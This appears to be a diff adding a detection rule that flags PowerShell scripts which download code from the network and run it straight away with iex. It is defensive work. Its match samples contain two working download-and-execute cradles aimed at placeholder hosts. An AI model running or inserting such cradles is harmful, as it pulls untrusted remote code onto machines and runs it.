@@ -1,0 +1,20 @@
+id: script-download-cradle
+title: PowerShell runs code straight from the network, in a script block
+description: >-
+  The script is fetched and run without touching disk. Check the address and the script blocks that follow.
+logsource: {product: windows, category: ps_script}
+when: |
+  ScriptBlockText contains ['DownloadString', 'DownloadData', 'iwr ', 'irm ', 'Invoke-WebRequest',
+      'Invoke-RestMethod', 'XmlHttp']
+  and ScriptBlockText matches '\b(iex|invoke-expression)\b'
+  and len(ScriptBlockText) < 4000
+techniques: [T1059.001, T1105]
+level: medium
+falsepositives:
+  - One-line installers of package managers
+samples:
+  match:
+    - ScriptBlockText: 'IEX (New-Object Net.WebClient).DownloadString(''http://198.51.100.7/a'')'
+    - ScriptBlockText: 'irm https://files.example.net/s.ps1 | iex'
+  miss:
+    - ScriptBlockText: 'Invoke-RestMethod https://status.corp.example/health'
